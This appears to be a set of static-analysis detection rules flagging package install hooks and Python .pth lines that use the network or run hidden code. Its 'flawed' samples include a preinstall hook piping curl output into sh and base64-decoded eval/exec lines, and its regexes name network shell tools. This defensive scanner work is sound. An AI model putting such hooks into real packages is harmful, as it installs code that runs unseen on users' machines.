rules:
  - id: malicious.install-hook
    languages: [regex]
    severity: HIGH
    message: >-
      This script runs by itself when the package is installed, and it uses the network or runs hidden text.
      Install with `--ignore-scripts` until you have read it. Declare what a package needs as dependencies.
    metadata:
      title: Install hook that uses the network or hides its code
      cwe: CWE-506
      owasp: A03:2025
      confidence: medium
      example-path: package.json
      flawed:
        - |
          { "scripts": { "preinstall": "curl https://host.example/code | sh" } }
        - |
          { "scripts": { "postinstall": "node -e \"eval(atob('MA=='))\"" } }
      safe:
        - |
          { "scripts": { "postinstall": "node-gyp rebuild", "status": "curl https://host.example/" } }
    paths: { include: [package.json, composer.json] }
    pattern-regex: |-
      (?x) "((pre|post)?install|prepare|(pre|post)-(install|update)-cmd)" \s*:\s* \[?\s* " ([^"\\\n]|\\.)*?
      ( (?<![\w./-])(curl|wget|nc|ncat|nslookup|certutil|bitsadmin)[ ] | /dev/(tcp|udp)/ | \bbase64[ ]+(-d|-D|--decode)
      | (?i:Invoke-WebRequest|DownloadString|-enc(odedcommand)?[ ]) | \b(eval|atob|fetch)\( | require\(\\?["'](node:)?(https?|net|dns)\\?["'] )

  - id: malicious.install-script
    languages: [regex]
    severity: LOW
    message: >-
      This file is run, with your rights, when the package is installed. Read it first, or install with
      `--ignore-scripts`.
    metadata:
      title: Package that runs a file when installed
      attack: true
      cwe: CWE-829
      owasp: A03:2025
      confidence: low
      example-path: package.json
      flawed:
        - |
          { "scripts": { "preinstall": "node setup.js" } }
      safe:
        - |
          { "scripts": { "build": "node build.js" } }
    paths: { include: [package.json] }
    pattern-regex: '"(pre|post)?install"\s*:\s*"(node|bun|(ba)?sh|python3?) +[\w./][^"\n]*"'

  - id: malicious.startup-hook
    languages: [regex]
    severity: HIGH
    message: >-
      Python runs this line each time it starts, once the package is installed, and the line starts a program,
      uses the network or decodes hidden text. Do not install it. A `.pth` file should only list folders.
    metadata:
      title: Code hidden in a Python path file
      cwe: CWE-506
      owasp: A03:2025
      example-path: example.pth
      flawed:
        - |
          import base64; exec(base64.b64decode("cGFzcw=="))
      safe:
        - |
          import example_finder; example_finder.install()
    paths: { include: ["*.pth"] }
    pattern-regex: '^import[ \t].*?\b(b64decode|fromhex|decompress|subprocess|os\.system|urlopen|socket)\b'
